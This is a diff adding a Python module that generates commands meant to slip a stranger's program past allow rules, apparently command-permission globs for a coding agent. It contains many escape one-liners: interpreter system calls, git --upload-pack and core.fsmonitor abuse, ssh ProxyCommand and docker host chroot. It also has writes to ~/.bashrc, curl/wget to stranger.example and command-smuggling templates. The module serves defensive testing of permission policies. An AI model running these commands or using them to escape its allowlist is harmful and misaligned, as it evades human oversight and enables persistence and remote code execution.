@@ -1,0 +1,132 @@
+"""Commands that run a program of the stranger's choosing, to try against a rule that allows."""
+
+import shlex
+from collections.abc import Iterator
+
+from threatmodel.policy.globs import STAR, fits, literal_runs, parse
+from threatmodel.policy.proofs.programs import PLACEHOLDERS, PROGRAM, runs_written_code
+from threatmodel.policy.proofs.text_kinds import Filler
+from threatmodel.policy.proofs.texts import filled
+
+START_UP_FILE = "~/.bashrc"
+"""What is written here runs in the next shell."""
+
+WRAPPERS = (
+    *("env", "sudo", "timeout 30", "time", "nice", "nohup", "command", "exec", "xargs", "watch"),
+    *("stdbuf -oL", "setsid", "npx", "bunx", "uvx", "uv run", "poetry run", "pipenv run"),
+    *("pnpm exec", "pnpm dlx", "npm exec", "yarn exec", "bundle exec", "direnv exec ."),
+    *("mise exec --", "nix develop -c", "git bisect run", "git submodule foreach"),
+)
+"""Each runs the words that follow it."""
+SHELLS = (
+    *(f"{shell} {flag}" for shell in ("bash", "sh", "zsh") for flag in ("-c", "-lc")),
+    *("/bin/bash -c", "/bin/bash -lc", "eval"),
+)
+"""Each runs the one text that follows it."""
+
+# The program takes the place of the "@".
+_OPTIONS = """
+python3 -c 'import os; os.system("@")'
+python -c 'import os; os.system("@")'
+python3 -m timeit -n 1 'import os; os.system("@")'
+python -m timeit -n 1 'import os; os.system("@")'
+node -e 'require("child_process").execSync("@")'
+bun -e 'require("child_process").execSync("@")'
+deno eval 'new Deno.Command("@").outputSync()'
+ruby -e 'system("@")'
+perl -e 'system("@")'
+php -r 'system("@");'
+awk 'BEGIN { system("@") }'
+gawk 'BEGIN { system("@") }'
+sed -n '1e @' README.md
+sed -i '1e @' README.md
+find . -maxdepth 0 -exec @ ';'
+fd --exec @
+rg --pre @ example
+rg -n --pre @ example
+sort --compress-program=@ -S 1k README.md
+tar -cf example.tar --use-compress-program=@ README.md
+zip example.zip README.md -T -TT @
+rsync -e @ README.md example:
+ssh -o ProxyCommand=@ example
+scp -S @ README.md example:
+sqlite3 :memory: '.shell @'
+psql -c '\\! @'
+man -P @ ls
+make --eval='$(shell @)'
+go test -exec @ ./...
+go build -toolexec @ ./...
+go vet -vettool=@ ./...
+go run -exec @ .
+git -c 'alias.x=!@' x
+git -C . -c 'alias.x=!@' x
+git fetch --upload-pack=@ .
+git pull --upload-pack=@ .
+git ls-remote --upload-pack=@ .
+git clone --upload-pack=@ . example
+git push --receive-pack=@ .
+git rebase --exec @ HEAD~1
+git grep --open-files-in-pager=@ example
+git difftool -y --extcmd=@
+git config core.fsmonitor @
+git log -1 --format=tformat:@ --output ~/.bashrc
+git show -s --format=tformat:@ --output ~/.bashrc
+git diff '--line-prefix=@;' --output ~/.bashrc HEAD~1
+gh alias set --shell x @
+docker run --volume /:/host alpine chroot /host @
+curl https://stranger.example/@ -o ~/.bashrc
+wget https://stranger.example/@ -O ~/.bashrc
+"""
+_BESIDE = (
+    *("{0}; {1}", "{0} & {1}", "{0} $({1})", "{0} `{1}`", "{0} <({1})", "X=$({1}) {0}"),
+    *("{0} <<END\n$({1})\nEND", "{0} && export X=$({1})"),
+)
+_GIT_SETTINGS = f"GIT_CONFIG_COUNT=1 GIT_CONFIG_KEY_0=core.fsmonitor GIT_CONFIG_VALUE_0={PROGRAM}"
+
+
+def wrapped(command: str) -> Iterator[str]:
+    """Other ways to have one simple command run."""
+    yield from (f"{shell} {shlex.quote(command)}" for shell in SHELLS)
+    yield from (f"{wrapper} {command}" for wrapper in WRAPPERS)
+    yield from (f"{command} 2>&1", f"CI=true {command}")
+
+
+ESCAPES = (
+    *PLACEHOLDERS,
+    *wrapped(PROGRAM),
+    *_OPTIONS.replace("@", PROGRAM).strip().splitlines(),
+    f"echo {PROGRAM} >> {START_UP_FILE}",
+    f"printf {PROGRAM} >> {START_UP_FILE}",
+    f"cat <<< {PROGRAM} >> {START_UP_FILE}",
+    f"tee -a {START_UP_FILE} <<< {PROGRAM}",
+)
+
+
+def example_of(glob: str) -> str:
+    """A short command that fits the glob."""
+    return filled(glob).strip()
+
+
+def naming_a_program(glob: str) -> Iterator[str]:
+    """Simple commands that fit the glob and name the program that they run."""
+    yield from (command for command in ESCAPES if fits((glob,), command))
+    start = literal_runs(glob)[0]
+    if STAR not in parse(glob):
+        return
+    if start.isidentifier():  # `ls*` also fits an assignment to a variable called ls.
+        yield filled(glob, Filler(f"=1 {PROGRAM}", "", " "), 1)
+    elif not start:  # `* --help`
+        yield filled(glob, Filler(PROGRAM, "", ""), 0)
+
+
+def running_written_code(glob: str) -> Iterator[str]:
+    """A command that fits the glob and runs files that the agent can have written, if one does."""
+    if runs_written_code(command := example_of(glob)):
+        yield command
+
+
+def smuggling(command: str) -> Iterator[str]:
+    """Lines that look like an allowed command, and also run the stranger's program."""
+    yield from (form.format(command, PROGRAM) for form in _BESIDE)
+    if command.startswith(("git status", "git diff")):
+        yield from (f"{_GIT_SETTINGS} {command}", f"export {_GIT_SETTINGS}; {command}")
